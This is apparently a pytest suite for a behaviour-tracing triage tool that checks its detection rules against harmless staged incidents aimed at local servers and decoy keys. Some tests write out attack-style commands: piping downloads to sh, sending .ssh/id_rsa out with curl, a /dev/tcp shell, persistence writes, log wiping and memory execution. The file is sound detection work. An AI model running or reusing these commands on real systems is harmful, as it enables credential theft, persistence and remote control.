"""Each rule on a harmless incident of its kind, and none on ordinary work."""

import json
import os
import shutil
import socket
import subprocess
import sys
import threading
import zipfile
from contextlib import contextmanager

import pytest

import c2sr as api
from c2sr.cli.triage import triage_command
from incidents import ENV, PROGRAMS, Site, c2sr

SCRIPT = b"#!/bin/sh\necho ran > marker\n"


def leads_of(recording, *ranks, rules=()):
    leads = api.Trace(recording.path).leads(rules, on_caveat=print)
    return {lead.rule: lead for lead in leads if not ranks or lead.rank in ranks}


def at_home(work):
    return {"env": ENV | {"HOME": os.fspath(work)}}


def test_the_demo_has_its_three_high_leads_and_each_is_a_scene(demo):
    trace = api.Trace(demo.path)
    high = [lead for lead in trace.leads() if lead.rank == "high"]
    assert [lead.rule for lead in high] == ["downloaded-and-run", "credentials-then-sent", "deleted-itself"]
    assert high[0].begin == demo.begin and "cdn.ads.test" in high[0].reason and high[0].technique == "T1105"
    assert trace.reconstruct(high[1].begin, high[1].event).verdict == "consistent"
    listed = [json.loads(line) for line in c2sr("leads", demo.path, "--json").stdout.splitlines()]
    assert listed[0]["events"] == high[0].events
    assert json.loads(c2sr("triage", demo.path, "--json").stdout)["leads"] == listed
    assert b"Downloaded, then executed" in c2sr("triage", demo.path).stdout


def test_triage_fits_a_small_terminal(demo, monkeypatch, capsys):
    monkeypatch.setenv("COLUMNS", "80")
    monkeypatch.setenv("LINES", "24")
    monkeypatch.setattr(sys.stdout, "isatty", lambda: True)
    triage_command.main([os.fspath(demo.path)], standalone_mode=False)
    lines = (screen := capsys.readouterr().out).splitlines()
    assert len(lines) <= 22 and max(map(len, lines)) <= 80
    assert all(said in screen for said in ("Deleted itself", "written, executed, deleted", "cdn.ads.test", "--all"))


@pytest.mark.parametrize(
    ("script", "rule"),
    [
        ("curl -s $1/s | cat > a; mv a b; chmod +x b; ./b", "downloaded-and-run"),
        ("curl -so a $1/s; sh a", "downloaded-script"),
        ("curl -s $1/s | sh", "network-piped-to-shell"),
        ("cat .ssh/id_rsa | gzip | curl -s --data-binary @- $1/s", "credentials-then-sent"),
    ],
)
def test_what_comes_from_or_goes_to_the_network(record, work, script, rule):
    (work / ".ssh").mkdir()
    (work / ".ssh/id_rsa").write_text("a decoy")
    with Site({"/s": SCRIPT}) as site:
        recording = record(["sh", "-c", script, "sh", site.url])
    assert str(site.port) in leads_of(recording)[rule].reason


def test_order_and_kinship_matter(record, work):
    (work / ".ssh").mkdir()
    (work / ".ssh/id_rsa").write_text("a decoy")
    script = """curl -so /dev/null $1/s; cp /bin/true own; ./own; cat .ssh/id_rsa > /dev/null; curl -so page $1/s
        curl -s $1/s | while read line; do :; done; cp /bin/true later; ./later; curl -so later $1/s"""
    with Site({"/s": SCRIPT}) as site:
        recording = record(["sh", "-c", script, "sh", site.url])
    assert not leads_of(recording, "high") and "credentials-read" in leads_of(recording, "low")


def test_what_is_done_to_files(record, work):
    for folder in (".ssh", ".config/systemd/user", ".config/autostart", "etc/cron.d", "var/log", "letters"):
        (work / folder).mkdir(parents=True)
    (work / "var/log/auth.log").write_text("a line\n")
    for number in range(40):
        (work / f"letters/{number}").write_text("dear reader")
    rewrite = "import glob\nfor n in glob.glob('letters/*'): t = open(n).read(); open(n, 'w').write(t[::-1])"
    memory = (
        "import os; f = os.memfd_create('x', 0); os.write(f, open('/bin/true', 'rb').read()); os.execve(f, ['x'], {})"
    )
    script = """for f in .ssh/authorized_keys .bashrc .config/systemd/user/a.service .config/autostart/a.desktop; do
            echo x >> $f; done
        echo x > new; mv new etc/cron.d/job; : > var/log/auth.log; python3 -c "$1"; python3 -c "$2"
        cp /bin/true gone; ./gone; rm gone; echo x > letters/../letters/../climbed"""
    found = leads_of(record(["sh", "-c", script, "sh", rewrite, memory], **at_home(work)))
    assert {rule for rule, lead in found.items() if lead.rank == "high"} == {
        *("authorized-keys", "shell-start-up", "unit", "start-up", "cron"),
        *("logs-wiped", "many-files-rewritten", "run-from-memory"),
    }
    assert {"deleted-after-running", "written-path-climbs"} <= found.keys()
    assert found["many-files-rewritten"].count == 40 and "40 files" in found["many-files-rewritten"].reason


@contextmanager
def listening(say):
    with socket.create_server(("127.0.0.1", 0)) as server:

        def serve():
            with server.accept()[0] as client:
                client.sendall(say)

        threading.Thread(target=serve, daemon=True).start()
        yield server.getsockname()[1]


def test_a_shell_on_a_socket(record):
    with listening(b"true\nexit\n") as port:
        recording = record(["bash", "-c", f"sh < /dev/tcp/127.0.0.1/{port}"])
    assert list(leads_of(recording, "high")) == ["shell-on-socket"]


def test_a_server_that_starts_a_shell_and_climbs(record, work):
    (work / "site").mkdir()
    (work / "private").write_text("x")
    script = """
import os, socket
server = socket.create_server(("127.0.0.1", 0))
os.system("true")
if not os.fork():
    socket.create_connection(server.getsockname()).send(b"../private"); os._exit(0)
open(b"site/" + server.accept()[0].recv(99)).read()
os.system("true")
"""
    recording = record(["python3", "-c", script])
    found = leads_of(recording, "high")
    assert found.keys() == {"server-starts-shell", "server-path-climbs"} and found["server-starts-shell"].count == 1
    assert "site/../private" in found["server-path-climbs"].reason


def test_ordinary_work_raises_no_high_lead(record, work, tmp_path):
    git = ["git", "-C", origin := tmp_path / "origin", "-c", "user.name=a", "-c", "user.email=a@a.test"]
    shutil.copytree(PROGRAMS, origin)
    (origin / ".bashrc").write_text("true\n")
    for words in (["init", "-q"], ["add", "."], ["commit", "-qm", "a"], ["update-server-info"]):
        subprocess.run([*git, *words], check=True, env=ENV)
    pages = {f"/{path.relative_to(origin)}": path.read_bytes() for path in origin.glob(".git/**/*") if path.is_file()}
    pages["/.git/info/refs?service=git-upload-pack"] = pages["/.git/info/refs"]
    with zipfile.ZipFile(work / "many-1-py3-none-any.whl", "w") as wheel:
        for number in range(40):
            wheel.writestr(f"many/m{number}.py", "x = 1\n")
        wheel.writestr("many-1.dist-info/METADATA", "Metadata-Version: 2.1\nName: many\nVersion: 1\n")
        wheel.writestr("many-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n")
        wheel.writestr("many-1.dist-info/RECORD", "")
    script = """set -e; git clone -q $1/.git clone; gcc -o ticket clone/ticket.c
        "$2" -m pip -q --isolated --disable-pip-version-check install --no-index --find-links . --target lib many"""
    with Site(pages) as site:
        recording = record(["sh", "-c", script, "sh", site.url, sys.executable], **at_home(work))
    assert (work / "lib/many/m39.py").exists() and not leads_of(recording, "high")


def test_rules_of_ones_own_add_replace_and_switch_off(demo, tmp_path):
    (own := tmp_path / "own.toml").write_text(
        """
        lists.feed = 'http.path == "/feed"'
        [[rule]]
        id = "polled"
        reason = "{1.process} polled {1.resource}"
        step = [{filter = "$feed and action == write"}]
        [[rule]]
        id = "deleted-itself"
        off = true
        [[rule]]
        id = "credentials-then-sent"
        rank = "low"
        """,
        encoding="utf-8-sig",
    )
    leads = api.Trace(demo.path).leads([own])
    assert [lead.rule for lead in leads if lead.rank == "high"] == ["downloaded-and-run"]
    assert sum(lead.reason.startswith("python3 polled") for lead in leads) == 3


@pytest.mark.parametrize(
    ("text", "complaint"),
    [
        ("[[rule]\n", "line 1"),
        ("[rule]\nid = 'a'", "double brackets"),
        ("[[rule]]\nid = 'deleted-itslf'\noff = true", "did you mean deleted-itself"),
        ("[[rule]]\nid = 'cron'\n[[rule]]\nid = 'cron'", "two rules with the id cron"),
        ("[[rule]]\nid = 'cron'\ncount = 0", "1 or more"),
        ('lists.a = "\\.zip"', "single quotes"),
        ("[[rule]]\ntitle = 'a'", "has no id"),
        ("[[rule]]\nid = 'a'\nsteps = []", "has no key steps"),
        ("[[rule]]\nid = 'a'\nstep = [{filter = 'cal == open'}]", "did you mean call"),
        ("[[rule]]\nid = 'a'\nstep = [{filter = '$none'}]", "no list named none"),
        ("lists.a = '$a or $a'\n[[rule]]\nid = 'a'\nstep = [{filter = '$a'}]", "in itself"),
        ("[[rule]]\nid = 'a'\nreason = '{2.process}'\nstep = [{filter = 'call'}]", "its reason has"),
        ("[[rule]]\nid = 'a'\nstep = [{filter = 'call', process = 'cousin'}]", "process is one of"),
    ],
)
def test_a_bad_rule_is_named(demo, tmp_path, text, complaint):
    (own := tmp_path / "own.toml").write_text(text)
    with pytest.raises(api.Error, match=f"own.toml.*{complaint}"):
        api.Trace(demo.path).leads([own])
